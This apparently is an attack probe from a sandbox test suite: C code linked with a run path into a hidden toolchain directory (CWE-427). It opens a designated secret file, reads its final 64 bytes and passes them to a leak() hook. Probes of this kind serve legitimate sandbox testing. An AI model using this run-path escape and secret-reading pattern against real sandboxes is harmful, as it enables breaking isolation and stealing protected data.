// title = "Link with a run path into a hidden directory"
// threat = "The sandbox shows any library that a submission asks for."
// reference = "CWE-427"
// canary = { kind = "hidden-toolchain", route = "run-path" }
// flags = ["-Wl,--no-as-needed,-rpath,$ORIGIN/../installation/lib", "-l:libgcc_s.so.1"]
// layers = ["mount", "landlock"]
// targets = ["stockade"]
#include "attack.h"

int main(void)
{
    char end[64];
    armed();
    int fd = open(param("secret_file"), O_RDONLY);
    if (fd >= 0 && lseek(fd, -(off_t)sizeof end, SEEK_END) >= 0 &&
        read(fd, end, sizeof end) == sizeof end)
        leak(end, sizeof end);
    return 0;
}
